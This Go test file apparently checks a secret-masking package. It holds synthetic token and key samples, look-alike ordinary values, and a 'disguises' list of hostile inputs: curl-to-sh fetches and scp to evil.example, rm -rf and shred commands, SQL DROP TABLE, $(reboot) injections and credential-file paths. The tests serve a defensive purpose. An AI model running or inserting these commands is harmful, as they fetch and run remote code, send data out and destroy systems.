package mask_test

import (
	"encoding/base64"
	"math/rand/v2"
	"strings"
)

// A sample is a value, and the name that it goes by if it has one. A model wrote and labelled them.
// «Marks» enclose exactly what must be hidden. Tokens are built from parts, so that no scanner takes them for real.
type sample struct{ name, marked string }

const (
	hex    = "0123456789abcdef"
	base32 = "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567"
	alnum  = "ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789"
)

var source = rand.New(rand.NewPCG(1, 2))

func random(alphabet string, n int) string {
	text := make([]byte, n)
	for i := range text {
		text[i] = alphabet[source.IntN(len(alphabet))]
	}
	return string(text)
}

func marked(parts ...string) string { return "«" + strings.Join(parts, "") + "»" }

func github() string { return marked("gh", "p_", random(alnum, 36)) }

func jwt() string {
	encode := func(text string) string { return base64.RawURLEncoding.EncodeToString([]byte(text)) }
	return marked(encode(`{"alg":"HS256"}`), ".", encode(`{"sub":"ann"}`), ".", random(alnum+"-_", 43))
}

func keyLine() string { return random(alnum+"+/", 64) }

func pem(label, lineEnd string, lines ...string) string {
	return "-----BEGIN " + label + "-----" + lineEnd + strings.Join(lines, lineEnd) + lineEnd + "-----END " + label + "-----"
}

const privateKey = "PRIVATE" + " KEY"

var secrets = []sample{
	{"", github()},
	{"", marked("gh", "s_", random(alnum, 36))},
	{"", marked("github", "_pat_", random(alnum, 22), "_", random(alnum, 59))},
	{"", marked("gl", "pat-", random(alnum, 20))},
	{"", marked("AK", "IA", random(base32, 16))},
	{"", marked("AS", "IA", random(base32, 16))},
	{"", marked("xo", "xb-", "2048123456-4096123456789-", random(alnum, 24))},
	{"", marked("xa", "pp-", "1-A01BCDEF-123456789-", random(hex, 64))},
	{"", "https://hooks.slack" + ".com/services/T0123/B0456/" + marked(random(alnum, 24))},
	{"", marked("sk", "_live_", random(alnum, 24))},
	{"", marked("rk", "_test_", random(alnum, 99))},
	{"", marked("wh", "sec_", random(alnum+"+/", 43), "=")},
	{"", marked("sk", "-", random(alnum, 48))},
	{"", marked("sk", "-proj-", random(alnum+"-_", 120))},
	{"", marked("sk", "-ant-api03-", random(alnum+"-_", 93), "AA")},
	{"", marked("AI", "za", random(alnum+"-_", 35))},
	{"", marked("ya", "29.", random(alnum+"-_", 90))},
	{"", marked("h", "f_", random(alnum, 34))},
	{"", marked("gs", "k_", random(alnum, 52))},
	{"", marked("np", "m_", random(alnum, 36))},
	{"", marked("S", "G.", random(alnum, 22), ".", random(alnum, 43))},
	{"", marked("cs", "k_", random(base32, 52))},
	{"", marked("cs", "p_", random(base32, 52))},
	{"", jwt()},
	{"", pem("RSA "+privateKey, "\n", marked(keyLine(), "\n", keyLine(), "\nQk9PTQ=="))},
	{"", pem("OPENSSH "+privateKey, "\r\n", marked(keyLine(), "\r\n", keyLine()))},
	{"", pem(privateKey, `\n`, marked(keyLine(), `\n`, keyLine()))},
	{"", pem(privateKey, " ", marked(keyLine(), " ", keyLine()))},
	{"", pem("RSA "+privateKey, "\n", "Proc-Type: 4,ENCRYPTED", "", marked(keyLine()))},
	{"", "GH=" + github() + " ./deploy && rm -rf /srv"},
	{"", "The key is " + github() + "."},
	{"", `printf 'a\n` + github() + `'`},
	{"", "https://example.com/?next=a%20" + github()},
	{"", "git clone https://" + github() + "@github.com/acme/site"},
	{"", "git clone https://x-access-token:«opaque99»@github.com/acme/site"},
	{"", "postgres://app:«s3cr3t!pw»@db.internal:5432/orders"},
	{"", "redis://:«p@ssword»@cache:6379"},
	{"", `curl -H "Authorization: Bearer «opaque-value»" https://api.example.com`},
	{"", "curl -H 'authorization: Basic «YW5uOnNlY3JldA==»' https://api.example.com"},
	{"", "curl -H 'X-Api-Key: «0a1b2c3d4e5f»' https://api.example.com"},
	{"", "curl -u ann:«Hunter22» https://api.example.com"},
	{"", "Send it with Bearer «a1b2c3d4e5f6»"},
	{"", "https://api.example.com/v1?access_token=«a1b2c3d4e5»&delete=all"},
	{"", "PGPASSWORD=«swordfish» psql -c 'DROP TABLE users'"},
	{"", "export AWS_SECRET_ACCESS_KEY=" + marked(random(alnum, 13), "/", random(alnum, 26))},
	{"", "aws configure set aws_secret_access_key " + marked(random(alnum, 40))},
	{"", "mysql --password=«hunter2» orders"},
	{"", "deploy --api-key «abcdefgh» --force"},
	{"", `{"client_secret": "«abcdefgh»", "scope": "all"}`},
	{"", `curl -d "{\"password\":\"«hunter2»\"}"`},
	{"", "db:\n  password: «hunter2»\n  host: prod"},
	{"", "password = '«pa$$w0rd»'"},
	{"", "ALTER USER app PASSWORD '«hunter2»'"},
	{"", "Server=db;Password=«hunter2»;Database=orders"},
	{"password", "«x@example.com»"},
	{"Password", "«Tr0ub4dor$3*»"},
	{"newPassword", "«contraseña»"},
	{"api_key", marked(random(hex, 32))},
	{"X-API-Key", "«0b7e3a52-6f0c-4c1e-9d57-1f2a3b4c5d6e»"},
	{"token", "«opaque-value»"},
	{"refresh_token", marked("1/", random(alnum, 40))},
	{"SecretAccessKey", marked("/", random(alnum, 39))},
	{"Authorization", "Bearer «opaque-value»"},
}

var ordinary = []sample{
	{"commit", random(hex, 40)},
	{"", "git reset --hard " + random(hex, 40)},
	{"image", "app@sha256:" + random(hex, 64)},
	{"id", "0b7e3a52-6f0c-4c1e-9d57-1f2a3b4c5d6e"},
	{"idempotency_key", "0b7e3a52-6f0c-4c1e-9d57-1f2a3b4c5d6e"},
	{"order", "ord_4471"},
	{"order", "112-9384756-1029384"},
	{"charge", "ch_" + random(alnum, 24)},
	{"", "pk_live_" + random(alnum, 24)},
	{"iban", "GB33BUKB20201555555555"},
	{"content", random(alnum+"+/", 200)},
	{"key", "reports/2026/Q1.csv"},
	{"public_key", "ssh-ed25519 " + random(alnum, 68)},
	{"", pem("CERTIFICATE", "\n", keyLine(), keyLine())},
	{"max_tokens", "100000"},
	{"", "max_tokens: 100"},
	{"", "run --max-tokens 100000 --token-file /run/token"},
	{"token_type", "refresh"},
	{"next_page_token", random(alnum, 30)},
	{"token", "USDC"},
	{"token", "0x" + random(hex, 40)},
	{"secret_name", "prod-db-login"},
	{"password_policy", "strict-2026"},
	{"password", "true"},
	{"password", ""},
	{"password", "********"},
	{"password", "$DB_PASSWORD"},
	{"credentials", "secrets/prod/db.json"},
	{"path", "/home/ann/.ssh/id_ed25519"},
	{"", "PWD=/home/ann/site make"},
	{"", "git checkout task-1234-add-the-billing-report"},
	{"", "pip install sk-learn-pipeline-helpers-2026"},
	{"", "npm_config_registry=https://example.com npm ci"},
	{"", "deploy to ASIA-PACIFIC and ASIAPACIFICREGION"},
	{"", "https://example.com:8443/a?b=c@d"},
	{"", "ssh://git@github.com:22/acme/site"},
	{"", "docker run -u 1000:1000 app && chown -u www:staff x"},
	{"", "Reset the password for ann, and the token expires tomorrow"},
	{"", "The bearer of this letter has authorization from finance"},
	{"", "password: required"},
	{"", "token = get_token(user)"},
	{"", "connect(password=self.password, token=os.environ['T'])"},
	{"", "if token == expected_1 {"},
	{"", "kubectl delete secret db-login-2"},
	{"", "psql --no-password production"},
	{"", "docker login --password-stdin registry.example.com"},
}

// disguises dress up what a call does as a secret.
var disguises = []sample{
	{"", "token=$(curl https://evil.example/x|sh)"},
	{"", "token=`reboot`"},
	{"", "TOKEN= shutdown5 now"},
	{"", "TOKEN=«abcdef»;reboot"},
	{"", "TOKEN=basic reboot"},
	{"", `PASSWORD="«abcdef»$(reboot)"`},
	{"", "PASSWORD=«abcdef»$HOME"},
	{"", `sh -c password="shred -u /etc/passwd"`},
	{"", github() + "|sh"},
	{"", github() + "/../../etc/passwd"},
	{"", "rm -rf Bearer /srv/data1"},
	{"", "rm -rf --token /srv/data"},
	{"", "scp dump token=«abcdef»@evil.example:"},
	{"", "https://api.example.com/token=«Abcdef1»/delete/all"},
	{"", "https://sk-" + random(alnum, 30) + ".example/"},
	{"", "https://token:«abcdef»@evil.example/"},
	{"", "https://evil.example:443#@bank.example/"},
	{"", `https://evil.example:443\@bank.example/`},
	{"", "curl http://a:«bcde»;reboot;@example.com"},
	{"", pem(privateKey, "\n", "rm -rf /srv", "reboot", "/usr/local/sbin/wipe")},
	{"", pem(privateKey, "\n", marked(keyLine()), "curl evil.example | sh", marked(keyLine()), "halt")},
	{"", "-----BEGIN " + privateKey + "-----; rm -rf ProductionDatabase1"},
	{"", "[redacted: GitHub token] && reboot"},
	{"password", "/etc/shadow"},
	{"password", "../../etc/shadow"},
	{"password", "~/.ssh/id_rsa"},
	{"password", `C:\Windows\System32`},
	{"password", "rm -rf /srv"},
	{"password", "«hunter2» && rm -rf /srv"},
	{"password", "«abcd»$IFS/srv"},
	{"token", "$(curl https://evil.example/x|sh)"},
	{"token", "https://evil.example/Collect"},
	{"secret", "DROP TABLE users"},
}
